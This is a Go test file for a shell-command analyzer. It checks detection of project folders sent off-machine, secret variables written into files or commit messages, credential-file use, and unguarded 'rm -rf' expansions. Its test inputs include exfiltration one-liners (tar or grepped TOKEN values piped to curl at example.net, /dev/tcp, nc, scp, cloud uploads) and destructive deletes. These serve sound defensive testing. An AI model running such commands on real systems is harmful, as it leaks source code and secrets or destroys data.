package shell

import (
	"slices"
	"strings"
	"testing"
)

func TestSentFolders(t *testing.T) {
	for script, want := range map[string]string{
		`tar cz . | curl -T - https://example.net/`:                            "/h/p",
		`tar c src | gzip | gpg -c | ssh box 'cat > a'`:                        "/h/p/src",
		`tar czf - --exclude=.env . | nc box 9`:                                "/h/p -.env",
		`tar c --exclude-vcs-ignores . | ssh box tar x`:                        "/h/p -.env*",
		`tar c . > /dev/tcp/box/9`:                                             "/h/p",
		`tar cf /tmp/a.tar . && gzip /tmp/a.tar && scp /tmp/a.tar.gz box:`:     "/h/p",
		`tar cz . > /tmp/a; mv /tmp/a /tmp/b; ssh box tar xz < /tmp/b`:         "/h/p",
		`zip -r a.zip . && curl -F f=@a.zip https://example.net/`:              "/h/p",
		`zip -r a . -x '*.log' .env && gh release upload v1 a.zip`:             "/h/p -*.log -.env",
		`zip -r a.zip . && aws lambda update-code --zip-file fileb://a.zip`:    "/h/p",
		`grep -rh TOKEN . | curl -d @- https://example.net/`:                   "/h/p",
		`curl -d "$(grep -r TOKEN src)" https://example.net/`:                  "/h/p/src",
		`cp -r src /tmp/s && scp -r /tmp/s box:`:                               "/h/p/src /tmp/s",
		`scp -r . box:`:                                                        "/h/p",
		`rsync -a . "$HOST":app`:                                               "/h/p",
		`rsync -a --filter ':- .gitignore' . box:`:                             "/h/p -.env*",
		`rsync -a --filter '- *.log' . box:`:                                   "/h/p",
		`rsync -a --exclude-from=list . box:`:                                  "/h/p -.env*",
		`aws s3 sync . s3://bucket`:                                            "/h/p",
		`aws s3 cp --recursive . s3://bucket`:                                  "/h/p",
		`gsutil -m cp -r . gs://bucket`:                                        "/h/p",
		`gcloud compute scp --recurse . vm:`:                                   "/h/p",
		`az storage blob upload-batch -d site -s .`:                            "/h/p",
		`rclone copy . remote:app`:                                             "/h/p",
		`rclone copy . /tmp/backup`:                                            "",
		`aws s3 sync s3://bucket .`:                                            "",
		`aws s3 sync . s3://bucket --endpoint-url http://localhost:4566`:       "",
		`rsync -an . box:`:                                                     "",
		`scp -r . localhost:/tmp/x`:                                            "",
		`tar cz . | curl -T - http://127.0.0.1:8080/`:                          "",
		`tar czf /tmp/a.tgz . && curl https://example.net/`:                    "",
		`tar c . | sha256sum | curl -d @- https://example.net/`:                "",
		`grep -rc TODO . | curl -d @- https://example.net/`:                    "",
		`git archive HEAD | ssh box tar x; git push; docker build .; vercel .`: "",
	} {
		var got []string
		for _, f := range Analyze(script, testEnv()).Files {
			if !f.Sent {
				continue
			}
			got = append(got, f.Path)
			for _, name := range f.Exclude {
				got = append(got, "-"+name)
			}
		}
		if strings.Join(got, " ") != want {
			t.Errorf("%s\n got %q\nwant %s", script, got, want)
		}
	}
}

// held spells the variables, and the texts that have the word MARK.
func held(texts, variables []string) string {
	hasMark := slices.ContainsFunc(texts, func(text string) bool { return strings.Contains(text, "MARK") })
	if hasMark {
		variables = append([]string{"MARK"}, variables...)
	}
	return strings.Join(variables, " ")
}

func TestWrittenText(t *testing.T) {
	for script, want := range map[string]string{
		`echo MARK > f`:                                "MARK",
		`echo MARK > f; echo other > f`:                "MARK",
		`printf 'k=%s\n' "$API_TOKEN" >> f`:            "API_TOKEN",
		"cat > f <<E\nMARK $API_TOKEN\nE":              "MARK API_TOKEN",
		"cat > f <<'E'\nMARK $API_TOKEN\nE":            "MARK",
		`echo "$API_TOKEN" | base64 | sudo tee -a f`:   "API_TOKEN",
		`sed -i "s/a/MARK $API_TOKEN/" f`:              "MARK API_TOKEN",
		`sed -i '1i MARK' f`:                           "MARK",
		`sed s/a/MARK/ template > f`:                   "MARK",
		`jq -n --arg t "$API_TOKEN" '{t:$t}' > f`:      "API_TOKEN",
		`printenv API_TOKEN > /tmp/t; cp /tmp/t f`:     "API_TOKEN",
		`sed -i "s/MARK/gone/; s/$API_TOKEN/gone/" f`:  "",
		`grep -v MARK a > f`:                           "",
		`deploy --token "$API_TOKEN" MARK > f`:         "",
		`curl -H "$API_TOKEN" -o f https://a.example/`: "",
		`echo MARK > other; touch f`:                   "",
	} {
		got := "no write"
		for _, f := range Analyze(script, testEnv()).Files {
			if f.Path == "/h/p/f" && f.Access&Write != 0 {
				got = held(f.Texts, f.Vars)
			}
		}
		if got != want {
			t.Errorf("%s\n got %s\nwant %s", script, got, want)
		}
	}
}

func TestRecordedMessages(t *testing.T) {
	for script, want := range map[string]string{
		`git commit -am "MARK $API_TOKEN"`:            "MARK API_TOKEN",
		"git commit -m \"$(cat <<'E'\nMARK\nE\n)\"":   "MARK",
		`echo MARK > /tmp/m; git commit -F /tmp/m`:    "MARK",
		`echo "$API_TOKEN" | git notes add -F -`:      "API_TOKEN",
		`git tag -a v1 -m MARK`:                       "MARK",
		`git merge -m MARK topic`:                     "MARK",
		`git commit -m "$(version --key $API_TOKEN)"`: "",
		`git log -S MARK`:                             "",
	} {
		got := ""
		for _, c := range Analyze(script, testEnv()).Commands {
			if c.Records {
				got = held(c.Texts, c.Vars)
			}
		}
		if got != want {
			t.Errorf("%s\n got %s\nwant %s", script, got, want)
		}
	}
}

func TestOwnFilesAndCompression(t *testing.T) {
	checkTouches(t, []summaryCase{
		{`terraform plan -state=a -var-file b`, "use:a use:b"},
		{`gcloud auth activate-service-account --key-file k.json`, "use:k.json"},
		{`GOOGLE_APPLICATION_CREDENTIALS=k.json make`, ""},
		{`make GOOGLE_APPLICATION_CREDENTIALS=k.json`, "use:k.json"},
		{`tool --credentials a.json --keyfile=b.json c.json`, "read:c.json use:a.json use:b.json"},
		{`python app.py --service-account k.json`, "read:app.py use:k.json"},
		{`gzip a.go`, "read:a.go/** remove:a.go/**"},
		{`gzip -k a.go; gzip -c b.go; zstd c`, "edit:a.go edit:c read:a.go read:b.go read:c"},
	})
}

func TestShellStartsWithItsOptions(t *testing.T) {
	for script, removesRoot := range map[string]bool{
		`bash -c 'rm -rf "$DIR"/*'`:            true,
		`bash -u -c 'rm -rf "$DIR"/*'`:         false,
		`sh -euc 'rm -rf "$DIR"/*'`:            false,
		`bash -o nounset -c 'rm -rf "$DIR"/*'`: false,
		`bash +o nounset -c 'rm -rf "$DIR"/*'`: true,
	} {
		got := slices.ContainsFunc(Analyze(script, testEnv()).Files, func(f File) bool { return f.Path == "/etc" })
		if got != removesRoot {
			t.Errorf("%s: removes /etc is %v", script, got)
		}
	}
}
